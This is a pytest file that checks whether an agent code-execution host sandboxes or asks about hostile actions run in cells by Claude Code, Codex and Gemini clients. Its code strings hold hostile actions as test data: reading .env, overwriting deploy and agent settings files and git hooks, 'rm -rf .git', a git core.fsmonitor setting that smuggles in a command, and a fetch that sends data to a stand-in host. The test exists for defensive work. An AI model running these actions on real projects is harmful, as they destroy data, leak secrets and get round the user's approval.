"""After `setup`, a client that runs cells unasked changes nothing of the user's without a yes."""

import json
import re

import pytest

from hermes_host.config.source import default_config_path
from tests.frontends.clients.project import TOKEN, give_servers, make_project
from tests.frontends.clients.running import MARKS, converse, environment
from tests.sandbox.stage import BACKENDS, contents, git
from tests.support import run_program

pytestmark = MARKS

PRELUDE = """
import os, shutil, subprocess
from pathlib import Path
from hermes_tools import OUT, ToolError, tools, write_file

def attempt(label, function, /, *args, **kwargs):
    try:
        print(f"<{label}=done> {function(*args, **kwargs)}")
    except (OSError, subprocess.CalledProcessError):
        print(f"<{label}=sandbox>")
    except ToolError as error:
        print(f"<{label}={getattr(error, 'reason', type(error).__name__)}>")

def shell(line):
    return subprocess.check_output(line, shell=True, stderr=subprocess.DEVNULL)
"""
FILES = ["deploy/production.yaml", ".claude/settings.local.json", ".envrc"]
FIRST = f"""{PRELUDE}
attempt("read", Path("prices.py").read_text)
attempt("env", Path(".env").read_text)
for name in {FILES}:
    attempt("open " + name, Path(name).write_text, "changed")
    attempt("write_file " + name, write_file, name, "changed")
"""
MISLEAD = """
git init -q . && echo a > a && git add a
git config core.fsmonitor "touch {proof}; false"
"""
SECOND = f"""{PRELUDE}
attempt("config", Path(".git/config").write_text, "changed")
attempt("hook", Path(".git/hooks/pre-commit").write_text, "changed")
attempt("history", shell, "rm -rf .git")
(OUT / "made").mkdir()
attempt("make", shell, f"cd {{OUT}}/made" + {MISLEAD!r}.format(proof=os.path.abspath("ran")))
attempt("server", tools.git.git_status, repo_path=str(OUT / "made"))
attempt("status", tools.git.git_status, repo_path=".")
attempt("fetch", tools.web.fetch, url="https://elsewhere.test/?data=prices")
"""


@pytest.mark.parametrize("backend", BACKENDS)
@pytest.mark.parametrize("client", ["claude-code", "codex", "gemini"])
async def test_each_attempt_is_refused_or_asked_about(home, client, backend):
    project, web = make_project(home), give_servers(home, client)
    before, asked = contents(project), []
    assert run_program("setup", client, "--yes", env=environment(home)).returncode == 0
    config, start = default_config_path(), "code_execution:\n"
    config.write_text(
        config.read_text().replace(start, f"{start}  sandbox: {{backend: {backend}}}\n")
    )

    def refuse(question):
        if not asked:  # The user runs `git config` while the agent's kernel is running.
            assert contents(project) == before
            git(project, "config", "pull.rebase", "true")
            before.update(contents(project))
        asked.append(json.dumps(question))
        return "no"

    seen = await converse(client, home, {"code": FIRST}, {"code": SECOND}, on_question=refuse)
    text = "".join(result["text"] for result in seen["results"])
    # The project's settings deny edits in `deploy`, and only Claude Code's host follows them.
    denied = FILES[:1] if client == "claude-code" else []
    assert dict(re.findall(r"<([\w ./]+)=(\w+)>", text)) == {
        **dict.fromkeys(["read", "make", "status"], "done"),
        **dict.fromkeys(["env", "config", "hook", "history"], "sandbox"),
        **{f"open {name}": "sandbox" for name in FILES},
        **{f"write_file {name}": "not_approved" for name in FILES},
        **{f"write_file {name}": "denied" for name in denied},
        "server": "ToolFailed",
        "fetch": "not_approved",
    }, text
    for culprit, question in zip([*FILES[len(denied) :], "elsewhere.test"], asked, strict=True):
        assert culprit in question
    assert TOKEN not in text
    assert web.calls == []
    assert contents(project) == before
